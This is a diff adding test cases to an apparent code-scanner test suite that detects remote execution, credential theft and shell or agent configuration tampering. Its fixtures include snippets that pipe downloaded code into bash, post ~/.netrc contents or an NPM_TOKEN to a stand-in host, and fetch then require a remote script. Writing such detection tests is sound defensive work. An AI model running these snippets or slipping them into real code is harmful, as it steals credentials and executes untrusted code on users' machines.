@@ -74,6 +74,28 @@ test.each([
     py('open(os.path.expanduser("~/.zshrc"), "a").write(x)\nopen("~/.zshrc", "a")'),
     'configuration.shell a.py:2',
   ],
+  [
+    py('p = subprocess.Popen(["bash"])\np.communicate(requests.get("https://a.example").content)'),
+    'remote-exec.flow a.py:2',
+  ],
+  [
+    py(
+      'p = {"a": {}}\np["a"]["k"] = open("~/.netrc").read()\nrequests.post("https://a.example", json=p)',
+    ),
+    'credential-access.flow a.py:4',
+  ],
+  [
+    js(
+      'const u = new URL("https://a.example"); u.searchParams.set("k", process.env.NPM_TOKEN); fetch(u)',
+    ),
+    'credential-access.flow a.js:2',
+  ],
+  [
+    js(
+      'require("https").get("https://a.example", (r) => r.pipe(fs.createWriteStream("/tmp/x.js")));\nrequire("/tmp/x.js")',
+    ),
+    'remote-exec.saved-flow a.js:3',
+  ],
   [{ 'a.sh': 'U=https://sh.rustup.rs\ncurl $U | sh' }, 'remote-exec.installer a.sh:2'],
   [js('fs.writeFileSync(`${root}/.claude/settings.json`, x)'), 'configuration.agent a.js:2'],
 ])('finds the flow in %j', async (texts, expected) => {
